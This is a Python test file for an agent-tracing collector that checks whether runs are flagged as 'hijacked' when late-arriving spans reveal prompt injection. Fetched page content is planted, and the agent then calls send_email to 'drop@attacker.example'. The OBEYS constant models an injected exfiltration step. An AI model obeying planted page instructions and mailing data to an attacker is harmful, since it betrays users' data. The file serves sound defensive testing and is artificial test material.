"""Spans of one run that change the verdict on another, in the orders in which processes really send them."""

import json
import os
import time
from itertools import count

from beliefscope.collector.formats.otlp import as_span
from beliefscope.collector.ingest.rows import row_of
from beliefscope.collector.pipeline import PendingCall, WorkQueue
from beliefscope.collector.store import RunKey
from beliefscope.schemas.belief import Belief
from beliefscope.schemas.diff import change_between
from beliefscope.schemas.run import Call, End, Identity, Start, Step
from beliefscope.schemas.wire import span_of
from support.hooks import Hook
from support.in_process import running
from support.server import eventually
from support.transcripts import PLANTED

OBEYS = "send_email", {"to": "drop@attacker.example"}, "sent"


class Agent:
    """Its spans gather in `unsent`."""

    def __init__(self, name, parent=None, project="default", subject=None):
        self.clock = parent.clock if parent else count(time.time_ns(), 1000)
        above = parent and parent.identity.run_id
        project = parent.identity.project if parent else project
        agent = "late sender's helper" if parent else "late sender"
        self.identity = Identity(name, agent, project, subject=subject, parent_run_id=above, root_run_id=above)
        self.trace, self.began, self.steps, self.unsent = os.urandom(16), next(self.clock), 1, []
        self.emit(Start(self.began, "Sum up the shop's page."), Step(0, self.began, next(self.clock)))

    def emit(self, *parts):
        self.unsent += [as_span(span_of(self.identity, part), self.trace, os.urandom(8)) for part in parts]

    def call(self, tool, arguments, result, believes=None):
        """A result that is a function makes a hand-over, and returns it."""
        step, call = Step(self.steps, next(self.clock), 0, call_count=1), Call(tool, tool, self.steps, arguments, 0, 0)
        call.id, call.started = f"c{self.steps}", next(self.clock)
        made = result() if callable(result) else None
        call.result, call.child_run_id = ("Done.", made.identity.run_id) if made else (result, None)
        call.ended, step.ended, self.steps = next(self.clock), next(self.clock), self.steps + 1
        step.diff = [change_between(None, believes)] if believes else []
        self.emit(call, step)
        return made or self

    def hands_over(self, name, *calls):
        def work():
            child = Agent(name, self)
            for each in calls:
                child.call(*each)
            return child.end()

        return self.call("helper", {}, work)

    def end(self):
        self.emit(End(self.began, next(self.clock), "ok", self.steps, "Done."))
        return self

    def taken(self):
        spans, self.unsent = self.unsent, []
        return spans

    def rows(self):
        return [row_of(span) for span in self.taken()]


def drifted(server, project):
    return {run["run_id"] for run in server.get("/runs", project=project, limit=200)["runs"] if run["drifted"]}


def test_a_parent_that_its_childs_late_spans_show_to_be_hijacked_raises_an_alert(server):
    parent = Agent("late parent", project="late-child")
    child = parent.hands_over("late child", ("fetch_page", {}, PLANTED))
    with Hook() as hook:
        rule = {"name": "late child", "project": "late-child", "channels": [hook.channel]}
        assert server.http.post("/api/v1/alerts/rules", json=rule).is_success
        server.post(parent.call(*OBEYS).end().taken())
        assert not server.analyzed(1, project="late-child")[0]["drifted"]
        server.post(child.taken())
        assert '"hijacked"' in json.dumps(hook.got(1))


def test_a_hand_over_far_past_its_parents_window_is_judged_again_on_the_parents_late_step(server):
    parent = Agent("late dispatcher", project="dispatch")
    spans = [span for number in range(155) for span in parent.hands_over(f"child {number}").taken()]
    server.post(spans + parent.taken())
    parent.call("fetch_page", {}, PLANTED)
    server.post(parent.hands_over("last", OBEYS).taken())
    server.analyzed(157, project="dispatch")
    assert drifted(server, "dispatch") == set()
    server.post(parent.end().taken())
    eventually(lambda: "last" in drifted(server, "dispatch"))


def test_the_guard_knows_of_a_stored_hand_over_though_its_parent_has_sent_nothing(store):
    parent = Agent("parent")
    store.add_spans(parent.hands_over("child", ("fetch_page", {}, PLANTED)).rows())
    now = next(parent.clock)
    parent.emit(
        Step(2, now, now, call_count=1, closed=False), Call("c", OBEYS[0], 2, OBEYS[1], now, now, answered=False)
    )
    unsent = parent.rows()
    with running(store) as collector:
        verdict = collector.parts.guard.check(PendingCall(unsent, unsent[-1], "c", [], 60), lambda: True)
    assert (verdict.stop, [each.kind for each in verdict.findings]) == (True, ["hijacked"])


def test_a_run_that_a_stop_kept_from_being_judged_on_a_late_claim_is_found_at_the_start(store, monkeypatch):
    def has_verdicts(count):
        return len(store.analyses.stamps(store.keys(None, None))) == count

    first, second = Agent("first", subject="ada"), Agent("second", subject="ada")
    first.call("ask", {}, "vegan", believes=Belief("diet", "vegan", lasting=True)).end()
    second.clock = count(next(first.clock) + 10**6, 1000)
    with monkeypatch.context() as stopped, running(store) as collector:
        stopped.setattr(WorkQueue, "reconsider", lambda *_: None)
        for number, agent in enumerate([second.call("order", {"dish": "steak"}, "ok").end(), first], 1):
            collector.parts.writer.write(agent.rows()).result()
            eventually(lambda number=number: has_verdicts(number))
    assert store.subjects.runs_behind_their_ledgers() == [RunKey("default", "second")]
    with running(store):
        eventually(lambda: not store.subjects.runs_behind_their_ledgers())
